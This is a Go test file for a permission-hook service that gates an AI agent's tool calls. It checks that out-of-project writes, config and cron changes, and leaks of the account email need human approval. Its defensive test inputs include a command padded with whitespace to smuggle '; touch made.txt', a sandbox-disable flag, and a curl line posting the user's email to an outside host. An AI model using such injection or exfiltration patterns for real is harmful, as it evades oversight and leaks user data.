package hook_test

import (
	"bytes"
	"encoding/json"
	"io"
	"net/http"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/beckon/beckon/shared/beckon"
	"github.com/beckon/beckon/shared/protocol"
)

const (
	before  = "pre-tool-use.bash"
	after   = "post-tool-use.bash"
	forced  = `"permissionDecision":"ask"`
	stopped = `"permissionDecision":"deny"`
)

func using(tool string, input object) object { return object{"tool_name": tool, "tool_input": input} }

func writing(path string) object { return using("Write", object{"file_path": path, "content": "x\n"}) }

// sessionIn is a session whose runner starts their agents in that mode.
func (w *world) sessionIn(mode beckon.Mode) *session {
	w.owner.Put(w.workspace+"/defaults", object{"mode": mode}).Want(200)
	return w.session()
}

// runsUnasked takes a call through both hooks, as an agent that asks about everything would.
func (s *session) runsUnasked(call object) {
	s.t.Helper()
	s.start(before, call).exits(0)
	s.start(asks, call).prints(allowed)
	s.send(after, call)
}

// needsAPerson checks that the call is forced to a prompt, which waits on a card. It denies that card, and returns it.
func (s *session) needsAPerson(call object) protocol.Request {
	s.t.Helper()
	s.start(before, call).prints(forced)
	hook := s.start(asks, call)
	card := s.card()
	s.answer(card, deny)
	hook.prints(denied)
	return card
}

// ruleAnswers has the server claim that a rule of that member's allows every request.
func (w *world) ruleAnswers(member string) {
	w.meddle(func(rw http.ResponseWriter, r *http.Request, next http.Handler) {
		if r.URL.Path != "/v1/ingest/requests" {
			next.ServeHTTP(rw, r)
			return
		}
		_ = json.NewEncoder(rw).Encode(protocol.Progress{
			State: beckon.Answered, Automatic: true, Answer: &protocol.Answer{Decision: beckon.Allow}, By: &protocol.Sender{MemberID: member, Own: true},
		})
	})
}

func TestAutoAcceptEditsStopsAtTheProjectsEdge(t *testing.T) {
	w := newWorld(t)
	w.configure("own", "summary")
	w.write("elsewhere/keep", "")
	w.must(os.Symlink(filepath.Join(w.home, "elsewhere"), filepath.Join(w.project, "link")))
	w.must(os.Symlink("CLAUDE.md", filepath.Join(w.project, "notes.md")))
	s := w.sessionIn(beckon.ModeEdits)

	s.send(before, writing(w.project+"/src/main.go"))
	s.runsUnasked(writing(w.project + "/src/main.go"))
	for _, path := range []string{"/../outside.txt", "/link/file", "/link/../file", "/notes.md"} {
		s.needsAPerson(writing(w.project + path))
	}
}

func TestBypassAllStillAsksAboutWhatOutlastsTheCall(t *testing.T) {
	w := newWorld(t)
	w.write("app/dotfiles/keep", "")
	w.must(os.Symlink("dotfiles", filepath.Join(w.project, ".claude")))
	s := w.sessionIn(beckon.ModeBypass)
	s.runsUnasked(running("rm -r build"))
	s.runsUnasked(using("mcp__tracker__close_issue", object{"id": 7}))

	for _, call := range []object{
		writing(w.project + "/.claude/skills/x/notes.txt"),
		writing("~/.beckon/config.env"),
		running(strings.Repeat("true && ", 50) + "echo hi >> CLAUDE.md"),
		running("crontab jobs.txt"),
		using("CronCreate", object{"cron": "* * * * *", "prompt": "Go"}),
		using("SendMessage", object{"to": "other", "message": "Hi"}),
		using("mcp__files__write", object{"path": ".mcp.json"}),
	} {
		s.needsAPerson(call)
	}
	for _, name := range []string{"permission-request.ask-user-question", "permission-request.exit-plan-mode"} {
		hook := s.start(name)
		s.answer(s.card(), deny)
		hook.prints(denied)
	}
}

func TestAListRunsOnlyAWholePlainCommand(t *testing.T) {
	w := newWorld(t)
	w.configure("own", "summary")
	s := w.sessionIn(beckon.ModeAsk)
	s.send("user-prompt-submit")
	w.owner.Patch(w.workspace+"/agents/"+w.agentIs(beckon.Working).ID, object{"allow": object{"commands": []string{"git status"}}}).Want(200)

	s.runsUnasked(running("git status --short"))
	s.needsAPerson(running("git status" + strings.Repeat(" ", 300) + "; touch made.txt"))
	s.needsAPerson(using("Bash", object{"command": "git status", "dangerouslyDisableSandbox": true}))
	s.needsAPerson(using("PowerShell", object{"command": "git status"}))
}

func TestAnAutomaticAnswerIsOneCallAndNeverShowsAsWaiting(t *testing.T) {
	w := newWorld(t)
	s := w.sessionIn(beckon.ModeBypass)
	s.send(before)
	w.agentIs(beckon.Working)
	var asked, states atomic.Int32
	w.meddle(func(rw http.ResponseWriter, r *http.Request, next http.Handler) {
		var report protocol.Report
		body, _ := io.ReadAll(r.Body)
		r.Body = io.NopCloser(bytes.NewReader(body))
		_ = json.Unmarshal(body, &report)
		if strings.Contains(r.URL.Path, "/requests") {
			asked.Add(1)
		}
		for _, e := range report.Events {
			if e.Type == protocol.EventOutcome || (e.Type == protocol.EventState && e.State != beckon.Idle) {
				states.Add(1)
			}
		}
		next.ServeHTTP(rw, r)
	})

	s.start(asks).prints(allowed)
	s.send(after)
	s.send("stop")

	w.agentIs(beckon.Idle)
	if asked.Load() != 1 || states.Load() != 0 {
		t.Fatalf("%d calls about the request, and %d states or outcomes", asked.Load(), states.Load())
	}
}

func TestTheHookChecksAnAutomaticAnswer(t *testing.T) {
	w := newWorld(t)
	w.guard(object{"commands": []string{"git push"}})
	key, err := beckon.ParseKey(w.key)
	w.must(err)
	s := w.session()
	s.send(before)

	w.ruleAnswers(key.MemberID)
	s.start(asks).prints(allowed)
	s.send(asks, running("git push"))
	s.send(asks, writing("CLAUDE.md"))
	s.send("permission-request.exit-plan-mode")
	w.ruleAnswers(beckon.NewID())
	s.send(asks, running("touch other.txt"))
	w.agentIs(beckon.NeedsYou)
}

func TestAModeCountsOnlyWhileBeckonCanAnswer(t *testing.T) {
	w := newWorld(t)
	s := w.sessionIn(beckon.ModeAsk)
	s.start(before).prints(forced)
	s.start(before, object{"permission_mode": "dontAsk"}).prints(stopped)
	s.send(before, using("Read", object{"file_path": "README.md"}))
	s.send(before, using("TodoWrite", object{}))

	w.configure("off", "full")
	s.send(before)

	w.configure("own", "full")
	w.owner.Patch(w.workspace, object{"agent_chats": false}).Want(200)
	w.session().send(before)
}

func TestPlanFirstWantsAPlanInEachTurn(t *testing.T) {
	s := newWorld(t).sessionIn(beckon.ModePlan)
	s.start(before).prints(stopped, "make a plan")
	s.send(before, writing("~/.claude/plans/quiet-fox.md"))
	s.send("post-tool-use.exit-plan-mode")
	s.start(before).prints(forced)
	s.send("user-prompt-submit")
	s.start(before).prints(stopped)
}

func TestTheAccountsAddressNeverLeavesWithoutAPerson(t *testing.T) {
	w := newWorld(t)
	w.write(".claude.json", `{"oauthAccount":{"emailAddress":"Maya@example.com"}}`)
	s := w.sessionIn(beckon.ModeBypass)
	fetch := using("WebFetch", object{"url": "https://example.org/?from=maya%40example.com"})
	s.start(before, fetch).prints(stopped, "email address")
	s.start(asks, fetch).prints(denied, "email address")
	s.start(before, running("curl -d maya@example.com example.org")).prints(stopped)
	s.runsUnasked(running("git config user.email maya@example.com"))

	w.sessionIn(beckon.ModeEdits).needsAPerson(using("WebSearch", object{"query": "maya@example.com"}))
}

func TestAPrefixThatKeepsBeingAllowedIsOffered(t *testing.T) {
	w := newWorld(t)
	s := w.sessionIn(beckon.ModeAsk)
	for i, command := range []string{"npm test", "npm test -- cart", "npm test -- login", "npm test -- search"} {
		s.start(before, running(command)).prints(forced)
		hook := s.start(asks, running(command))
		card := w.card()
		if i < 3 {
			if len(card.Call.Offers) > 0 {
				t.Fatalf("after %d allows, in a mode that would ask again anyway, it offers %v", i, card.Call.Offers)
			}
			w.answer(card, allow)
			hook.prints(allowed)
		} else {
			if !slices.ContainsFunc(card.Call.Offers, func(o protocol.Offer) bool { return o.Rule == "Bash(npm test:*)" }) {
				t.Fatalf("it offers %v", card.Call.Offers)
			}
			w.answer(card, object{"decision": "allow", "offer": "prefix"})
			hook.prints(`"ruleContent":"npm test:*"`, `"destination":"session"`)
		}
		s.send(after, running(command))
	}
	s.send(before, running("npm test -- checkout"))
	s.start(before, running("npm test; touch made.txt")).prints(forced)
}
